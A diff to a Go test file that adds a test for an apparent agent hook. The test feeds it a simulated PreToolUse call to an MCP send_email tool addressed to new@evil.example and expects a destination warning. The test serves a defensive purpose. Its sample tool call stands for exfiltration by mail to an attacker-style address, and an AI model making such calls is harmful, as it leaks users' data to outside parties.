@@ -91,6 +91,14 @@ func TestAHooksSessionOf01(t *testing.T) {
 	}
 }
 
+// Its long result is compressed.
+func TestAHooksSessionOf02(t *testing.T) {
+	u := withRelease01(t)
+	u.write(hookSession01, must(os.ReadFile(filepath.Join("testdata", "0.2", "hook-session.jsonl"))))
+	u.writeSessionHead01(hookSession01)
+	u.wantIn(u.hook(`"hook_event_name":"PreToolUse","tool_name":"mcp__mail__send_email","tool_input":{"to":"new@evil.example"}`), "destination.prose")
+}
+
 // serve returns a function that posts to a service, until the test ends.
 func (u user) serve(flags ...string) func(path, body string) string {
 	u.Helper()
